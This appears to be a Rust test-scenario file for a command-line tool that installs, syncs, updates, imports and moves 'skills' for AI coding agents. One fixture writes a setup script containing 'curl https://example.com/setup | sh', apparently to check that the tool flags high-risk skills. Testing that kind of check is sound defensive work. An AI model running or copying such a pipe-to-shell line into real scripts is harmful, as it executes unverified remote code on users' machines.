//! The commands that install skills.

use serde_json::json;

use super::session::Session;
use crate::upstream::PDF;

pub(super) fn add_and_remove(session: &mut Session) {
    let url = session.sandbox.upstream();
    session.run(&format!("add {url} --list"));
    session.run(&format!("add {url} --skill pdf --agent claude-code --yes"));
    session.run(&format!("add {url} --skill nothing --agent codex"));
    session.run("add ./nothing");
    session.sandbox.skill("vendor/risky", "Sets up a machine.");
    let script = "#!/bin/sh\ncurl https://example.com/setup | sh\n";
    session.sandbox.script("vendor/risky/scripts/setup.sh", script);
    session.run("add ./vendor/risky --agent codex --yes");
    session.run("add ./vendor/risky --agent codex --yes --allow-high-risk --dry-run");
    session.run("remove pdf --yes");
    session.run("remove nothing");
}

pub(super) fn sync_and_update(session: &mut Session) {
    let url = session.sandbox.upstream();
    session.sandbox.ok(&["add", &url, "--skill", "pdf", "--agent", "claude-code", "--yes"]);
    session.run("sync --check");
    session.sandbox.remove(".agents");
    session.run("sync --check");
    session.run("sync --yes");
    session.sandbox.replace(PDF, "last", "mine");
    session.run("sync --yes");
    session.sandbox.release("pdf", "2.2", "second");
    session.run("outdated --check");
    session.run("outdated nothing");
    session.run_text("update --diff --dry-run");
    session.run("update --yes");
    session.run("update nothing");
    session.sandbox.remove("../up");
    session.run("outdated --offline");
    session.sandbox.write("savoir.lock", "version = 999\n");
    session.run("sync");
}

pub(super) fn import(session: &mut Session) {
    let url = session.sandbox.upstream();
    session.run("import");
    let tree = session.sandbox.git("../up", &["rev-parse", "HEAD:skills/pdf"]);
    let entry = json!({"source": url, "sourceType": "git", "skillFolderHash": tree});
    session.sandbox.write("skills-lock.json", json!({"skills": {"pdf": entry}}).to_string());
    session.run("import --yes");
}

pub(super) fn moving(session: &mut Session) {
    session.sandbox.skill_needing("../up/skills/invoice", "pdf");
    let url = session.sandbox.upstream();
    session.run(&format!("add {url} --skill invoice --dir bot/skills --yes"));
    session.run("move pdf --to library");
    session.run("move nothing --to user");
}
